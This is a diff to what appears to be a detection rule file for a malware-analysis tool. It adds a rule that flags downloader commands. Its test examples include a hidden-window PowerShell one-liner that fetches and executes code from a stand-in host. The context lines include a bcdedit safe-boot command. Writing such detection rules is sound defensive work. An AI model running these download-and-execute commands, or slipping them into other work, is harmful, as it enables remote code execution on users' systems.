@@ -119,6 +119,20 @@
     - {type: pe, text: 'bcdedit /set safeboot minimal'}
     - {near_miss: true, type: pe, large: true, text: 'bcdedit /set safeboot minimal'}
 
+- id: effect-held-downloader
+  analyst: static
+  any: [commands.held_downloader]
+  none: [effect.strong.fetched_code]
+  claim: "The code prints or holds a whole command line that downloads a file from a remote server and runs it: {values}."
+  technique: T1105
+  confidence: 0.65
+  weight: 3
+  category: downloader
+  fallback: true
+  examples:
+    - {type: powershell, text: "Write-Output 'powershell -w hidden -c iex(iwr https://a.test/b)'"}
+    - {near_miss: true, type: powershell, text: "$a = 'powershell -w hidden -c iex(iwr https://a.test/b)'\ncmd /c $a"}
+
 - id: effect-observed-strong
   analyst: dynamic
   any: [observed.effect.strong.*]
